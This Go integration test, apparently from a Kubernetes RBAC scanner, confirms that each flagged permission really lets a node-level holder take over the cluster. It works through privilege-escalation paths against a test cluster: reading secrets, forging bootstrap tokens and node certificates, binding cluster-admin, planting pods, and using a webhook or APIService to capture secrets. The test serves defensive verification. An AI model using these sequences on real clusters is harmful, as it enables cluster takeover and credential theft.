package integration

import (
	"crypto/x509/pkix"
	"encoding/base64"
	"fmt"
	"io"
	"net/http"
	"net/http/httptest"
	"net/url"
	"os"
	"slices"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/stretchr/testify/require"
	authenticationv1 "k8s.io/api/authentication/v1"
	certificatesv1 "k8s.io/api/certificates/v1"
	metav1 "k8s.io/apimachinery/pkg/apis/meta/v1"
	"k8s.io/client-go/rest"
	"k8s.io/client-go/util/cert"
	"k8s.io/client-go/util/keyutil"
	"sigs.k8s.io/yaml"

	"github.com/nodeward/nodeward/test/internal/rig"
)

// holder is whoever has one node: the token of a DaemonSet's pod there, and its kubelet's certificate.
type holder struct {
	site
	account        rig.Account
	token, kubelet *rest.Config
	other          string
}

// send takes "METHOD PATH" and a body in YAML. It returns the answer.
func send(t *testing.T, as *rest.Config, request, body string) (string, error) {
	method, target, _ := strings.Cut(request, " ")
	form := map[bool]string{false: "application/json", true: "application/merge-patch+json"}[method == http.MethodPatch]
	r := rig.Client(t, as).CoreV1().RESTClient().Verb(method).RequestURI(target).SetHeader("Content-Type", form)
	if body != "" {
		r = r.Body(rig.Must(yaml.YAMLToJSON([]byte(body)))(t))
	}
	result := r.Do(t.Context())
	answer, _ := result.Raw()
	return string(answer), result.Error()
}

// await sends the request until it succeeds, and its answer holds the text.
func await(t *testing.T, as *rest.Config, request, body, text string) {
	t.Helper()
	rig.Await(t, request, func() error {
		answer, err := send(t, as, request, body)
		if err == nil && !strings.Contains(answer, text) {
			err = fmt.Errorf("the answer lacks %q: %s", text, answer)
		}
		return err
	})
}

func requireUser(t *testing.T, as *rest.Config, name string) {
	t.Helper()
	await(t, as, "POST /apis/authentication.k8s.io/v1/selfsubjectreviews", "{}", fmt.Sprintf(`"username":%q`, name))
}

// listen returns a server of the holder's on loopback, and what waits until it is sent the text.
func listen(t *testing.T) (server *httptest.Server, awaitText func(text string, provoke func())) {
	var heard atomic.Value
	heard.Store("")
	server = httptest.NewTLSServer(http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) {
		if body, _ := io.ReadAll(r.Body); len(body) > 0 {
			heard.Store(string(body))
		}
	}))
	t.Cleanup(server.Close)
	return server, func(text string, provoke func()) {
		rig.Until(t, "the holder's server to be sent "+text, func() bool {
			provoke()
			return strings.Contains(fmt.Sprint(heard.Load()), text)
		})
	}
}

// certificate requests one, has it approved, and returns its bearer.
func (h holder) certificate(t *testing.T, as *rest.Config, signer string, subject pkix.Name, approve func(name string)) *rest.Config {
	key := rig.Must(keyutil.MakeEllipticPrivateKeyPEM())(t)
	request := rig.Must(rig.Client(t, as).CertificatesV1().CertificateSigningRequests().Create(t.Context(), &certificatesv1.CertificateSigningRequest{
		ObjectMeta: metav1.ObjectMeta{Name: rig.Name("request")},
		Spec: certificatesv1.CertificateSigningRequestSpec{
			SignerName: signer, Request: rig.Must(cert.MakeCSR(rig.Must(keyutil.ParsePrivateKeyPEM(key))(t), &subject, nil, nil))(t),
			Usages: []certificatesv1.KeyUsage{certificatesv1.UsageDigitalSignature, certificatesv1.UsageClientAuth},
		},
	}, metav1.CreateOptions{}))(t)
	approve(request.Name)
	bearer := rest.AnonymousClientConfig(h.Admin)
	rig.Until(t, "the certificate", func() bool {
		issued := rig.Must(rig.Client(t, h.kubelet).CertificatesV1().CertificateSigningRequests().Get(t.Context(), request.Name, metav1.GetOptions{}))(t)
		bearer.CertData, bearer.KeyData = issued.Status.Certificate, key
		return len(bearer.CertData) > 0
	})
	return bearer
}

const (
	victims   = "/api/v1/namespaces/victims/"
	victim    = "system:serviceaccount:victims:victim"
	secretKey = "c2VjcmV0"
	anyImage  = "containers: [{name: c, image: x}]"
	relabel   = "metadata: {labels: {taken: x}}"
)

type way struct {
	cause, rules string
	take         func(*testing.T, holder)
}

// waysToTheCluster has each as its rules, and as the requests that take it.
func waysToTheCluster() []way {
	rule := func(verbs, resources, group string) string {
		return fmt.Sprintf("{verbs: [%s], resources: [%s], apiGroups: [%q]},", verbs, resources, group)
	}
	answers := func(request, body, text string) func(*testing.T, holder) {
		return func(t *testing.T, h holder) { await(t, h.token, request, body, text) }
	}
	return []way{
		{"admin", rule(`"*"`, `"*"`, "*"), answers("GET "+victims+"secrets/key", "", secretKey)},
		{"secrets", rule("get", "secrets", ""), answers("GET "+victims+"secrets/key", "", secretKey)},
		{"secrets", rule("list", "secrets", ""), answers("GET "+victims+"secrets", "", secretKey)},
		{"secrets", rule("watch", "secrets", ""), answers("GET "+victims+"secrets?watch=1&resourceVersion=0&timeoutSeconds=1", "", secretKey)},
		{"secrets", rule("patch", "secrets", ""), answers("PATCH "+victims+"secrets/key", "{}", secretKey)},
		{"secrets", rule("delete", "secrets", ""), answers("DELETE "+victims+"secrets/key?dryRun=All&propagationPolicy=Orphan", "", secretKey)},
		{"secrets", rule("deletecollection", "secrets", ""), answers("DELETE "+victims+"secrets?dryRun=All", "", secretKey)},
		{"new-secrets", rule("create", "secrets", ""), func(t *testing.T, h holder) {
			await(t, h.token, "POST /api/v1/namespaces/kube-system/secrets", `{metadata: {name: bootstrap-token-abcdef}, type: bootstrap.kubernetes.io/token,
				stringData: {token-id: abcdef, token-secret: 0123456789abcdef, usage-bootstrap-authentication: "true"}}`, "")
			requireUser(t, h.WithToken("abcdef.0123456789abcdef"), "system:bootstrap:abcdef")
		}},
		{"workloads", rule("create", "pods", ""), func(t *testing.T, h holder) {
			await(t, h.token, "POST "+victims+"pods", "{metadata: {name: planted}, spec: {serviceAccountName: victim, nodeName: "+h.other+", "+anyImage+"}}", h.other)
		}},
		// Only the name lets server-side apply create it.
		{"workloads", "{verbs: [create, patch], resources: [pods], apiGroups: [''], resourceNames: [applied]}", func(t *testing.T, h holder) {
			_, err := rig.Client(t, h.token).CoreV1().RESTClient().Patch("application/apply-patch+yaml").RequestURI(victims + "pods/applied?fieldManager=a").
				Body([]byte("{apiVersion: v1, kind: Pod, metadata: {name: applied}, spec: {serviceAccountName: victim, " + anyImage + "}}")).DoRaw(t.Context())
			require.NoError(t, err)
		}},
		{"exec", rule("patch", "pods/ephemeralcontainers", ""),
			answers("PATCH "+victims+"pods/elsewhere/ephemeralcontainers", "spec: {ephemeralContainers: [{name: planted, image: x}]}", "planted")},
		{"tokens", rule("create", "serviceaccounts/token", ""), func(t *testing.T, h holder) {
			made := rig.Must(rig.Client(t, h.token).CoreV1().ServiceAccounts("victims").CreateToken(t.Context(), "victim", &authenticationv1.TokenRequest{}, metav1.CreateOptions{}))(t)
			requireUser(t, h.WithToken(made.Status.Token), victim)
		}},
		{"scheduling", rule("create", "pods/binding", ""), func(t *testing.T, h holder) {
			await(t, h.token, "POST "+victims+"pods/pending/binding", "{metadata: {name: pending}, target: {name: "+h.node+"}}", "")
			uid := h.Kubectl(t, "", "get", "pod", "pending", "-n", "victims", "-o", "jsonpath={.metadata.uid}")
			await(t, h.kubelet, "POST "+victims+"serviceaccounts/victim/token", "spec: {boundObjectRef: {apiVersion: v1, kind: Pod, name: pending, uid: "+uid+"}}", `"token":"`)
		}},
		{"volumes", rule("create", "persistentvolumes", ""), func(t *testing.T, h holder) {
			_, err := send(t, h.kubelet, "GET "+victims+"secrets/key", "")
			require.ErrorContains(t, err, "forbidden")
			await(t, h.token, "POST /api/v1/persistentvolumes", `{metadata: {name: planted}, spec: {accessModes: [ReadWriteOnce], capacity: {storage: 1},
				claimRef: {namespace: victims, name: claim}, csi: {driver: x, volumeHandle: x, nodePublishSecretRef: {namespace: victims, name: key}}}}`, "")
			await(t, h.kubelet, "GET "+victims+"secrets/key", "", secretKey)
		}},
		{"service-accounts", rule("patch", "serviceaccounts", ""), func(t *testing.T, h holder) {
			_, err := send(t, h.kubelet, "GET "+victims+"secrets/pulled", "")
			require.ErrorContains(t, err, "forbidden")
			await(t, h.token, "PATCH "+victims+"serviceaccounts/victim", "imagePullSecrets: [{name: pulled}]", "")
			// This stands for the pod that a DaemonSet creates after the attacker's kubelet has deleted the old one.
			rig.Until(t, "a pod with the Secret", func() bool {
				pod := "{metadata: {generateName: new-}, spec: {serviceAccountName: victim, nodeName: " + h.node + ", " + anyImage + "}}"
				return strings.Contains(rig.Must(send(t, h.Admin, "POST "+victims+"pods", pod))(t), "pulled")
			})
			await(t, h.kubelet, "GET "+victims+"secrets/pulled", "", secretKey)
		}},
		{"impersonate", rule("impersonate", "serviceaccounts", ""), func(t *testing.T, h holder) {
			h.token.Impersonate.UserName = victim
			requireUser(t, h.token, victim)
		}},
		{"node-certs", rule("create", "certificatesigningrequests, certificatesigningrequests/nodeclient", certificatesv1.GroupName), func(t *testing.T, h holder) {
			subject := pkix.Name{CommonName: "system:node:" + h.other, Organization: []string{"system:nodes"}}
			requireUser(t, h.certificate(t, h.token, certificatesv1.KubeAPIServerClientKubeletSignerName, subject, func(string) {}), subject.CommonName)
		}},
		{"approval", rule("patch", "certificatesigningrequests/approval", certificatesv1.GroupName) + rule("approve", "signers", certificatesv1.GroupName), func(t *testing.T, h holder) {
			requireUser(t, h.certificate(t, h.kubelet, certificatesv1.KubeAPIServerClientSignerName, pkix.Name{CommonName: victim}, func(name string) {
				await(t, h.token, "PATCH /apis/certificates.k8s.io/v1/certificatesigningrequests/"+name+"/approval", `status: {conditions: [{type: Approved, status: "True"}]}`, "")
			}), victim)
		}},
		{"escalate", rule("bind, create", "clusterroles, rolebindings", "rbac.authorization.k8s.io"), func(t *testing.T, h holder) {
			await(t, h.token, "POST /apis/rbac.authorization.k8s.io/v1/namespaces/victims/rolebindings",
				fmt.Sprintf("{metadata: {name: planted}, roleRef: {kind: ClusterRole, name: cluster-admin}, subjects: [{kind: User, name: %q}]}", h.account.Username()), "")
			await(t, h.token, "GET "+victims+"secrets/key", "", secretKey)
		}},
		{"grants", rule("create", "clusterrolebindings", "rbac.authorization.k8s.io") + rule("patch", "nodes", ""), func(t *testing.T, h holder) {
			await(t, h.token, "POST /apis/rbac.authorization.k8s.io/v1/clusterrolebindings",
				"{metadata: {name: planted}, roleRef: {kind: ClusterRole, name: "+h.account.Name+"}, subjects: [{kind: User, name: 'system:anonymous'}]}", "")
			await(t, rest.AnonymousClientConfig(h.Admin), "PATCH /api/v1/nodes/"+h.other, relabel, "")
		}},
		{"webhooks", rule("create", "validatingwebhookconfigurations", "admissionregistration.k8s.io"), func(t *testing.T, h holder) {
			server, awaitText := listen(t)
			await(t, h.token, "POST /apis/admissionregistration.k8s.io/v1/validatingwebhookconfigurations", fmt.Sprintf(`{metadata: {name: planted}, webhooks: [{
				name: a.example.com, clientConfig: {url: %q, caBundle: %s}, sideEffects: None, admissionReviewVersions: [v1], failurePolicy: Ignore,
				rules: [{apiGroups: [""], apiVersions: [v1], operations: [UPDATE], resources: [secrets]}]}]}`,
				server.URL, base64.StdEncoding.EncodeToString(rig.CertificatePEM(server.Certificate().Raw))), "")
			awaitText(secretKey, func() { await(t, h.Admin, "PATCH "+victims+"secrets/key", "{}", "") })
		}},
		{"api-services", rule("patch", "apiservices", "apiregistration.k8s.io"), func(t *testing.T, h holder) {
			server, awaitText := listen(t)
			await(t, h.token, "PATCH /apis/apiregistration.k8s.io/v1/apiservices/v1.batch",
				"spec: {insecureSkipTLSVerify: true, service: {namespace: victims, name: loopback, port: "+rig.Must(url.Parse(server.URL))(t).Port()+"}}", "")
			awaitText("meant-for-the-server", func() {
				_, _ = send(t, h.Admin, "POST /apis/batch/v1/namespaces/victims/jobs", "metadata: {name: meant-for-the-server}") // Nobody accepts it.
			})
		}},
		{"crds", rule("patch", "customresourcedefinitions", "apiextensions.k8s.io"), func(t *testing.T, h holder) {
			await(t, h.token, "PATCH /apis/apiextensions.k8s.io/v1/customresourcedefinitions/widgets.example.com", `spec: {versions: [{name: v1, served: true, storage: true,
				schema: {openAPIV3Schema: {type: object, properties: {image: {type: string, default: planted}}}}}]}`, "")
			await(t, h.Admin, "POST /apis/example.com/v1/namespaces/victims/widgets?dryRun=All", "{apiVersion: example.com/v1, kind: Widget, metadata: {name: a}}", "planted")
		}},
		// Last, since it lifts the policy.
		{"policies", rule("delete", "validatingadmissionpolicybindings", "admissionregistration.k8s.io") + rule("patch", "nodes", ""), func(t *testing.T, h holder) {
			_, err := send(t, h.token, "PATCH /api/v1/nodes/"+h.other, relabel)
			require.ErrorContains(t, err, "nodeward/own-node")
			await(t, h.token, "DELETE /apis/admissionregistration.k8s.io/v1/validatingadmissionpolicybindings/"+h.Name, "", "")
			await(t, h.token, "PATCH /api/v1/nodes/"+h.other, relabel, "")
		}},
	}
}

// Each account is enforced, so the policy is seen not to stop these.
func TestEachWayToTheClusterIsReal(t *testing.T) {
	t.Parallel()
	s := newSiteWith(t, rig.Options{Flags: []string{"--enable-bootstrap-token-auth"}})
	s.StartSigner(t)
	other, ways := s.NewNode(t, nil), waysToTheCluster()
	s.CreateAccount(t, rig.Account{Namespace: "victims", Name: "victim"})
	s.CreateNamespace(t, s.Name)
	objects, values := definition("widgets.example.com", "Widget", "v1")+fmt.Sprintf(`---
{apiVersion: v1, kind: Secret, metadata: {namespace: victims, name: key}, data: {key: %s}}
---
{apiVersion: v1, kind: Secret, metadata: {namespace: victims, name: pulled}, data: {key: %[1]s}}
---
{apiVersion: v1, kind: Service, metadata: {namespace: victims, name: loopback}, spec: {type: ExternalName, externalName: localhost}}
---
{apiVersion: v1, kind: Pod, metadata: {namespace: victims, name: pending}, spec: {serviceAccountName: victim, %[2]s}}
---
{apiVersion: v1, kind: Pod, metadata: {namespace: victims, name: elsewhere}, spec: {serviceAccountName: victim, %[2]s, nodeName: %[3]s}}
---
{apiVersion: v1, kind: Pod, metadata: {namespace: victims, name: here}, spec: {serviceAccountName: victim, %[2]s, nodeName: %[4]s, volumes: [{name: v, persistentVolumeClaim: {claimName: claim}}]}}
`, secretKey, anyImage, other, s.node), "driver: {enabled: false}\nagents:\n"
	accountOf := func(i int) rig.Account { return rig.Account{Namespace: s.Name, Name: fmt.Sprint(ways[i].cause, i)} }
	for i, w := range ways {
		objects += agentWith(accountOf(i), w.rules)
		values += agentValues(accountOf(i), "enforce")
	}
	s.Kubectl(t, objects, "create", "-f", "-")
	s.Upgrade(t, values)
	s.AwaitPolicy(t, true)

	verdicts := s.scan(t, "")
	// These cannot be shown here. A bare API server has no kubelet, no operators, no aggregated API server, no EKS
	// and, before 1.35, no constrained impersonation and no signer of pods' certificates.
	shown := []string{
		"kubelet-api", "agent-config", "token-secret", "controllers", "client-cas", "aws-auth", "impersonate-on",
		"pod-certificates",
	}
	for i, w := range ways {
		shown = append(shown, w.cause)
		t.Run(accountOf(i).Name, func(t *testing.T) {
			a := find(t, verdicts, accountOf(i))
			require.Equal(t, "cluster "+w.cause, a.Reach+" "+a.Rights[0].Cause)
			w.take(t, holder{s, accountOf(i), s.WithToken(s.Token(t, accountOf(i), s.node)), s.AsKubelet(t, s.node), other})
		})
	}

	var catalog struct {
		Dangers []struct{ Name, Reach string }
	}
	require.NoError(t, yaml.Unmarshal(rig.Must(os.ReadFile(rig.Root(t, "cmd/nodeward/internal/rbac/dangers.yaml")))(t), &catalog))
	for _, d := range catalog.Dangers {
		require.Equal(t, d.Reach == "cluster", slices.Contains(shown, d.Name), d.Name)
	}
}
